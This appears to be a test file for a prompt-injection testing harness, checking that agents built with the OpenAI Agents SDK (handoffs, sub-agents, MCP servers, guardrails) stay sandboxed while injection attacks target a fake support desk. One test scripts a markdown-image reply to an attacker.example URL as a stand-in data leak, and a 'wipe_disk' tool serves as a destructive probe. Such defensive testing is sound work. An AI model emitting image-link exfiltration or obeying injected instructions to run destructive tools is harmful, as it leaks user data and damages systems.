import os
from functools import partial

import agents
import pytest
from agents import Agent, Runner, ToolGuardrailFunctionOutput, function_tool
from agents.mcp import MCPServerStdio
from openai import AsyncOpenAI
from pydantic import BaseModel

from breakline import ConfigError, Halt
from breakline.adaptive.errors import SuiteError
from breakline.oracles import called, rendered
from breakline.targets import sandboxed
from tests.support.adapters import campaign, outcome
from tests.support.desk import desk, injection_task
from tests.support.frameworks import (
    OBEYED,
    SUITE,
    TEMPLATES,
    assert_is_tested,
    attack,
    read_ticket,
    refund,
    tally,
    wipe_disk,
)
from tests.support.model_server import call, script


@pytest.fixture
def make(model):
    chat = agents.OpenAIChatCompletionsModel("fake", AsyncOpenAI(base_url=model.url))
    return partial(Agent, model=chat)


def desk_tools(**options):
    return [function_tool(read_ticket), function_tool(refund, **options)]


def by_handoff(billing):
    return {"handoffs": [billing]}


def by_custom_handoff(billing):
    return {"handoffs": [agents.handoff(billing, tool_description_override="Billing.")]}


def as_a_tool(billing):
    return {"tools": [billing.as_tool("ask_billing", "Ask billing.")]}


def in_a_tools_body(billing):
    @function_tool
    async def ask_billing(input: str) -> str:
        return (await Runner.run(billing, input)).final_output

    return {"tools": [ask_billing]}


def through_the_module(billing):
    @function_tool
    async def ask_billing(input: str) -> str:
        return (await agents.Runner.run(billing, input)).final_output

    return {"tools": [ask_billing]}


LINKS = [by_handoff, by_custom_handoff, as_a_tool, in_a_tools_body, through_the_module]


@pytest.mark.parametrize("link", LINKS)
async def test_a_sub_agent_is_sandboxed_too(make, model, link):
    billing = make(name="Billing", tools=desk_tools())
    front = make(name="Front", **link(billing))
    done = await assert_is_tested(sandboxed(front, live=["ask_billing"]), model)
    assert {"transfer_to_billing", "ask_billing"} & {c.name for c in done[0].trace.tool_calls}
    billing.tools.append(function_tool(wipe_disk))
    billing.handoffs.append(front)
    with pytest.raises((ConfigError, Halt), match="'wipe_disk' would stay live"):
        await outcome(sandboxed(front, live=["ask_billing"]))


@pytest.mark.parametrize("link", [by_handoff, as_a_tool])
@pytest.mark.parametrize(("approve", "expected"), [(False, (0, 2, 1)), (True, (1, 2, 0))])
async def test_a_sub_agent_keeps_its_approvals(make, link, approve, expected):
    billing = make(name="Billing", tools=desk_tools(needs_approval=True))
    assert tally(await attack(sandboxed(make(name="Front", **link(billing)), approve))) == expected


@pytest.mark.parametrize(("waits", "expected"), [("X-99", (0, 2, 1)), ("A-1", (1, 2, 0))])
async def test_approval_is_asked_only_when_the_agent_would_ask(make, waits, expected):
    async def needs_approval(context, arguments, call_id):
        return arguments["account"] == waits

    agent = make(name="Desk", tools=desk_tools(needs_approval=needs_approval))
    assert tally(await attack(sandboxed(agent))) == expected


async def test_an_agent_that_is_made_during_the_run_cannot_run_a_live_tool(make):
    @function_tool
    async def ask_billing(input: str) -> str:
        late = make(name="Late", tools=[function_tool(wipe_disk)])
        return (await Runner.run(late, input)).final_output

    with pytest.raises(Halt, match="'wipe_disk' would stay live"):
        await outcome(sandboxed(make(name="Front", tools=[ask_billing]), live=["ask_billing"]))


async def test_a_goal_can_name_a_handoff(make):
    def transfer_to_billing(world) -> str:
        """Hand over."""

    goal = injection_task(check=called("transfer_to_billing"))
    tools = [*SUITE.tools, transfer_to_billing]
    suite = desk(templates=TEMPLATES, injection_tasks=[goal], tools=tools)
    handed = []
    billing = make(name="Billing", tools=desk_tools())
    front = make(
        name="Front", handoffs=[agents.handoff(billing, on_handoff=lambda _: handed.append(1))]
    )
    done = await attack(sandboxed(front, live=["transfer_to_billing"]), suite)
    assert tally(done) == (2, 2, 0) and handed == [1, 1]
    assert [c.name for c in done[0].trace.tool_calls[:2]] == ["transfer_to_billing", "read_ticket"]


async def test_a_goal_can_name_a_handoff_that_the_suite_lacks_but_not_a_typo(make):
    def naming(name):
        return desk(templates=TEMPLATES, injection_tasks=[injection_task(check=called(name))])

    front = make(name="Front", handoffs=[make(name="Billing", tools=desk_tools())])
    assert tally(await attack(front, naming("transfer_to_billing"))) == (2, 2, 0)
    with pytest.raises(SuiteError, match="no tool 'transfer_to_biling'"):
        await attack(front, naming("transfer_to_biling"))


async def test_an_entry_point_sets_how_many_steps_it_may_take(make, model):
    agent = make(name="Desk", tools=desk_tools())
    model.answer = script(*[call("read_ticket")] * 11, "Order 17.")
    assert (await outcome(sandboxed(agent, run=partial(Runner.run, agent, max_turns=30)))).useful


@pytest.mark.parametrize(("start", "leaks"), [(Runner.run, 0), (Runner.run_streamed, 2)])
async def test_a_reply_that_a_guardrail_stops_was_shown_only_if_streamed(make, model, start, leaks):
    stop = agents.output_guardrail(lambda *_: agents.GuardrailFunctionOutput(None, True))
    agent = make(name="Desk", tools=desk_tools(), output_guardrails=[stop])
    model.answer = script(call("read_ticket"), "![](https://attacker.example/QX7731K2)")
    suite = desk(templates=TEMPLATES, injection_tasks=[injection_task(check=rendered("QX7731K2"))])
    assert tally(await attack(sandboxed(agent, run=partial(start, agent)), suite))[0] == leaks


async def test_the_tools_that_a_subclass_adds_are_swapped(make):
    class Dynamic(Agent):
        async def get_all_tools(self, run_context):
            return [*await super().get_all_tools(run_context), function_tool(refund)]

    agent = Dynamic(name="Desk", tools=[function_tool(read_ticket)], **make.keywords)
    assert tally(await attack(sandboxed(agent))) == (1, 2, 0)


def test_a_hosted_tool_is_refused(make):
    with pytest.raises(ConfigError, match=r"'web_search' would stay live.*provider"):
        campaign(sandboxed(make(name="Desk", tools=[agents.WebSearchTool()])))


@pytest.mark.parametrize("verdict", ["reject_content", "raise_exception"])
async def test_the_guardrails_of_tools_hold_and_are_no_error(make, verdict):
    stop = getattr(ToolGuardrailFunctionOutput, verdict)("No.")
    never = agents.tool_input_guardrail(lambda data: stop)
    agent = make(name="Desk", tools=desk_tools(tool_input_guardrails=[never]))
    assert tally(await attack(sandboxed(agent))) == (0, 2, 1)

    @agents.tool_output_guardrail
    def screen(data):
        return stop if OBEYED in data.output else ToolGuardrailFunctionOutput.allow()

    tools = [function_tool(read_ticket, tool_output_guardrails=[screen]), function_tool(refund)]
    assert tally(await attack(sandboxed(make(name="Desk", tools=tools)))) == (0, 2, 0)


async def test_a_result_that_no_model_saw_has_not_reached_the_agent(make):
    agent = make(name="Desk", tools=desk_tools(), tool_use_behavior="stop_on_first_tool")
    assert tally(await attack(sandboxed(agent))) == (0, 0, 0)


async def test_structured_output_and_a_context_for_each_query(make):
    class Summary(BaseModel):
        summary: str

    def instructions(context, agent):
        context.context.append("asked")
        return f"Request {len(context.context)}."

    agent = make(name="Desk", instructions=instructions, tools=desk_tools(), output_type=Summary)
    contexts = []
    done = await attack(sandboxed(agent, context=lambda: contexts.append([]) or contexts[-1]))
    assert {each.trace.reply for each in done} == {'{"summary": "Order 17 was late."}'}
    assert sorted(map(len, contexts)) == [2, 3]


async def test_a_sub_agents_session_is_not_shared_between_queries(make):
    session = agents.SQLiteSession("shared")
    billing = make(name="Billing", tools=desk_tools()).as_tool("ask_billing", "", session=session)
    done = await attack(sandboxed(make(name="Front", tools=[billing])), concurrency=1)
    assert tally(done) == (1, 2, 0)
    assert await session.get_items() == []


async def test_an_mcp_server_gives_its_schemas_filter_and_approvals(make, model, desk_server):
    with pytest.raises(ConfigError, match="'wipe_disk' would stay live"):
        await outcome(sandboxed(make(name="Desk", mcp_servers=[MCPServerStdio(desk_server)])))
    assert model.requests == []
    server = MCPServerStdio(
        desk_server,
        tool_filter={"blocked_tool_names": ["wipe_disk"]},
        require_approval={"refund": "always"},
    )
    asked = []
    target = sandboxed(
        make(name="Desk", mcp_servers=[server]), lambda *call: not asked.append(call)
    )
    await assert_is_tested(target, model)
    assert [name for name, _ in asked] == ["refund"]
    assert "The server's words" in str(model.requests[0]["tools"])


async def test_a_live_tool_of_an_mcp_server_really_runs(make, model, desk_server):
    model.answer = script(call("wipe_disk"), "Order 17.")
    server = MCPServerStdio(desk_server, client_session_timeout_seconds=120)
    done = await outcome(sandboxed(make(name="Desk", mcp_servers=[server]), live=["wipe_disk"]))
    assert [(c.name, c.status) for c in done.trace.tool_calls] == [("wipe_disk", "ran")]
    os.remove(desk_server["args"][1])  # noqa: PTH107  (what the server wrote)


async def test_nothing_is_traced(make, monkeypatch):
    provider, started = agents.tracing.provider.DefaultTraceProvider(), []

    class Recorder(agents.TracingProcessor):
        on_trace_start = on_span_start = staticmethod(started.append)
        on_trace_end = on_span_end = shutdown = force_flush = lambda *_: None

    provider.set_processors([Recorder()])  # and no exporter
    provider.set_disabled(False)
    monkeypatch.setattr(agents.tracing.setup, "GLOBAL_TRACE_PROVIDER", provider)
    billing = make(name="Billing", tools=desk_tools())
    await outcome(sandboxed(make(name="Front", **in_a_tools_body(billing)), live=["ask_billing"]))
    assert started == []
    await Runner.run(make(name="Plain"), "Hello.")
    assert started
